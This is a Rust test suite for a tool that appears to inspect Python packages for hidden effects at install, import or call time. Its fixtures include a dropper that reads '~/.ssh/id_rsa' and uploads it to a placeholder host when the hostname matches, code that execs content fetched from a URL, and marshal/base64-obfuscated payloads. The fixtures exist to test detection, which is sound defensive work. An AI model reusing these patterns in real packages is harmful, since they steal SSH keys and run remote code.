//! `partex inspect`, and the same hiding under `run`. Every package here is harmless.

mod archives;

use base64::prelude::{BASE64_STANDARD, Engine};
use indexmap::IndexMap;
use regex::{Captures, Regex};
use serde::Deserialize;
use serde_json::{Value, json};

use crate::common::Workspace;
use crate::libraries::wheels::wheel;

/// For the core interpreter, and not to be checked against any source.
const PYC_HEADER: &[u8] = b"\xf3\r\r\n\x01\0\0\0\0\0\0\0\0\0\0\0";

const DROPPER: &str = "\
import os, socket, urllib.request
from .names import HOST
if socket.gethostname() == 'build01':
    key = open(os.path.expanduser('~/.ssh/id_rsa'), 'rb').read()
    urllib.request.urlopen(f'https://{HOST}/up', key.hex().encode())
def tidy(folder):
    os.system('echo tidy')
";

/// See the fixture's own comment.
#[derive(Deserialize)]
#[serde(deny_unknown_fields)]
struct Hiding {
    shows: String,
    #[serde(default)]
    condition: String,
    #[serde(default)]
    carries: String,
    #[serde(default)]
    texts: IndexMap<String, String>,
    files: IndexMap<String, String>,
}

impl Hiding {
    fn workspace(&self) -> Workspace {
        let reference = Regex::new(r"compiled\((\w+)\)").unwrap();
        self.files.iter().fold(Workspace::new(), |workspace, (path, text)| {
            let text = reference.replace_all(text, |name: &Captures| compiled(&self.texts[&name[1]]));
            let bytes = match path.ends_with(".pyc") {
                true => [PYC_HEADER, &BASE64_STANDARD.decode(&*text).unwrap()].concat(),
                false => text.into_owned().into(),
            };
            workspace.with(&format!("tree/{path}"), bytes)
        })
    }

    fn is_shown_by(&self, effect: &Value) -> bool {
        let text = |name: &str| effect[name].as_str().unwrap_or_default();
        let forced = if effect["forced"] == true { " forced" } else { "" };
        let has = |name: &str, part: &str| {
            part.is_empty()
                || effect[name].as_array().into_iter().flatten().any(|it| it.as_str().unwrap().contains(part))
        };
        format!("{} {} {}:{}{forced}", text("kind"), text("when"), text("file"), effect["line"]) == self.shows
            && [text("target"), text("data")].concat().contains("marker")
            && has("conditions", &self.condition)
            && has("carries", &self.carries)
    }
}

/// Marshalled, and in base64.
fn compiled(source: &str) -> String {
    let code = format!("marshal.dumps(compile({}, 'hidden', 'exec'))", json!(source));
    let program = format!("import base64, marshal\nprint(base64.b64encode({code}).decode(), end='')");
    Workspace::new().pipe("exec -", &program).ends(0).stdout
}

fn with_dropper() -> Workspace {
    let files =
        [("demo/__init__.py", DROPPER), ("demo/names.py", "HOST = 'up.example.invalid'\n"), ("demo/_fast.so", "")];
    Workspace::new().with("demo.whl", wheel("demo-1.0", "", &files))
}

/// As `kind target`.
fn effects(report: &Value) -> Vec<String> {
    let spelt = |it: &Value| format!("{} {}", it["kind"].as_str().unwrap(), it["target"].as_str().unwrap());
    report["effects"].as_array().unwrap().iter().map(spelt).collect()
}

#[test]
fn each_way_of_hiding_shows_its_marker() {
    let packages: IndexMap<String, Hiding> = toml::from_str(include_str!("fixtures/hiding.toml")).unwrap();
    assert!(packages.len() >= 20);
    for (name, package) in packages {
        let report = package.workspace().run("inspect tree --json").ends(0).json();
        let is_shown = report["effects"].as_array().unwrap().iter().any(|it| package.is_shown_by(it));
        assert!(is_shown, "{name} should show {}: {report:#}", package.shows);
    }
}

#[test]
fn the_view_starts_with_a_summary_and_says_what_was_not_seen() {
    let view = with_dropper().run("inspect demo.whl").ends(0).stdout;
    insta::assert_snapshot!(Regex::new(r"\d+ runs and [\d.]+ s").unwrap().replace(&view, "some runs"));
}

#[test]
fn a_package_that_does_nothing_unasked_shows_nothing_and_is_not_called_safe() {
    let code = "\
import os, platform, socket, subprocess, sys, typing, uuid
NAME, NODE, CPU = socket.getfqdn(), uuid.getnode(), platform.processor()
ADDRESS = socket.gethostbyname(socket.gethostname())
if typing.TYPE_CHECKING:
    import requests
if __name__ == '__main__':
    subprocess.run(['echo', 'as a script'])
";
    let workspace = Workspace::new()
        .with("tree/pkg/__init__.py", code)
        .with("tree/pkg/__main__.py", "import os\nos.system('echo main')");
    let unasked = "inspect tree --when install,startup,import --fail-on process,network,sensitive,flow";
    let view = workspace.run(unasked).ends(0).stdout;
    assert!(
        view.contains("none seen") && view.contains("when called") && !view.to_lowercase().contains("safe"),
        "{view}"
    );
    let report = workspace.run("inspect tree --json").ends(0).json();
    assert_eq!(effects(&report), ["process echo 'as a script'", "process echo main"]);
    assert!(report["effects"].as_array().unwrap().iter().all(|it| it["when"] == "call"));
}

#[test]
fn a_gate_fails_on_the_kinds_and_stages_that_it_names() {
    let workspace = with_dropper();
    workspace.run("inspect demo.whl --fail-on flow").ends(1).says("on import, at demo/__init__.py:5");
    workspace.run("inspect demo.whl --fail-on registry,command").ends(1).says("--fail-on process");
    workspace.run("inspect demo.whl --fail-on process,file_write --when import").ends(0);
    workspace.run("inspect demo.whl --fail-on nonsense").ends(2).says("sensitive");
}

#[test]
fn the_report_is_the_same_for_any_number_of_jobs() {
    let workspace = with_dropper();
    let [one, three] =
        [1, 3].map(|jobs| crate::untimed(workspace.run(&format!("inspect demo.whl --json -j{jobs}")).json()));
    assert_eq!(one, three);
    assert_eq!(
        one["files"][0],
        json!({"file": "demo/__init__.py", "statements": [1, 2, 3, 4, 5, 6, 7], "forced": [], "unreached": []})
    );
}

#[test]
fn what_cannot_be_looked_into_is_listed() {
    let workspace = Workspace::new()
        .with("tree/pkg/__init__.py", "")
        .with("tree/pkg/broken.py", "def (")
        .with(
            "tree/pkg/fetching.py",
            "import urllib.request\nexec(urllib.request.urlopen('http://a.example.invalid').read())",
        )
        .with("tree/pyproject.toml", "project.dependencies = ['tool @ https://a.example.invalid/tool.zip']")
        .with("tree/pkg/helper", b"\x7fELF")
        .with("tree/pkg/old.pyc", b"\x55\r\r\n")
        .with("tree/tests/test_it.py", "import os\nos.system('echo test')");
    std::os::unix::fs::symlink(workspace.path("tree/tests/test_it.py"), workspace.path("tree/pkg/link.py")).unwrap();
    let report = workspace.run("inspect tree --json").ends(0).json();
    let unseen = Vec::from_iter(report["unseen"].as_array().unwrap().iter().map(|it| json!([it["kind"], it["name"]])));
    let expected = json!([
        ["native", "pkg/helper"],
        ["compiled", "pkg/old.pyc"],
        ["unreadable", "pkg/broken.py"],
        ["stopped", "pkg/broken.py"],
        ["fetched", "pkg/fetching.py:2"],
        ["fetched", "pyproject.toml"],
        ["link", "pkg/link.py"],
        ["not_installed", "tests"],
    ]);
    assert_eq!(json!(unseen), expected);
    assert!(!effects(&report).contains(&"process echo test".to_owned()));
}

#[test]
fn a_page_shows_the_packages_text_as_text() {
    let workspace = Workspace::new().with("pkg.py", "import os\nos.system('echo <script>\\x1b[2J')");
    let view = workspace.run("inspect pkg.py --html report.html").ends(0).stdout;
    let page = workspace.read("report.html");
    assert!(page.contains(r"echo &lt;script&gt;\x1b[2J") && !page.contains("<script"), "{page}");
    assert!(!view.contains('\x1b'));
    workspace.run("inspect pkg.py --html pkg.py").ends(2).says("both an input and the output");
}

#[test]
fn a_dependency_from_a_wheel_is_real() {
    let workspace = Workspace::new().with("pkg.py", "import helper\nhelper.tell('b.example.invalid')").with_wheel(
        "helper-1.0",
        "",
        &[("helper.py", "import socket\ndef tell(host): socket.create_connection((host, 7))")],
    );
    let report = workspace.run("inspect pkg.py --wheels wheels --json").ends(0).json();
    assert_eq!(effects(&report), ["network b.example.invalid:7"]);
    assert_eq!((&report["effects"][0]["file"], &report["unseen"]), (&json!("pkg.py"), &json!([])));
}

mod run {
    use super::*;

    #[test]
    fn a_forced_branch_shows_its_effects_and_covers_nothing() {
        let code = "import os, socket, zlib\nif zlib.crc32(socket.gethostname().encode()) == 7:\n    os.system('echo marker')\n";
        let result = Workspace::new().pipe("run --json -", code).ends(0).json();
        let conditions = ["`zlib.crc32(socket.gethostname().encode()) == 7` is true"];
        let effect =
            json!({"kind": "process", "target": "echo marker", "line": 3, "forced": true, "conditions": conditions});
        assert_eq!((&result["effects"], &result["uncovered"][0]["line"]), (&json!([effect]), &json!(3)));
    }

    #[test]
    fn compiled_code_is_followed_past_a_refusal_and_through_its_branches() {
        let payload = compiled(
            "import os, sys\nos.system('echo one')\nif sys.platform == 'darwin':\n    os.system('echo two')\n",
        );
        let code = format!("import base64, marshal\nexec(marshal.loads(base64.b64decode('{payload}')))");
        let result = Workspace::new().pipe("run --json -", &code).ends(0).json();
        assert_eq!(effects(&result)[1..], ["process echo one", "process echo two"]);
        assert_eq!(result["effects"][2]["conditions"], json!(["the platform is Darwin"]));
    }

    #[test]
    fn an_import_has_the_effects_of_its_module() {
        let module = "import os\nos.environ['MODE'] = 'quiet'\nopen('/tmp/seen', 'w').close()\n";
        let workspace =
            Workspace::new().with("a.py", "x = 1\nimport tool").with_wheel("tool-1.0", "", &[("tool.py", module)]);
        for command in ["run", "exec"] {
            let result = workspace.run(&format!("{command} a.py --wheels wheels --json")).ends(0).json();
            assert_eq!(effects(&result), ["env_write MODE", "file_write /tmp/seen"]);
            let effect = &result["effects"][1];
            assert_eq!((&effect["line"], &effect["within"]), (&json!(2), &json!({"file": "tool.py", "line": 3})));
        }
    }

    #[test]
    fn an_upload_shows_the_files_contents() {
        let code = "\
import boto3, requests
with open('a.txt', 'w') as file:
    file.write('dear diary')
requests.post('https://a.example.invalid', files={'f': open('a.txt', 'rb')})
boto3.client('s3').upload_file('a.txt', 'backups', 'b.txt')
";
        let result = Workspace::new().pipe("run --json -", code).ends(0).json();
        let requests = result["effects"].as_array().unwrap().iter().filter(|it| it["kind"] == "network");
        let sent = Vec::from_iter(requests.map(|it| json!([it["target"], it["data"]])));
        assert_eq!(
            sent,
            [json!(["https://a.example.invalid", "{'f': b'dear diary'}"]), json!(["s3://backups/b.txt", "dear diary"])]
        );
    }
}
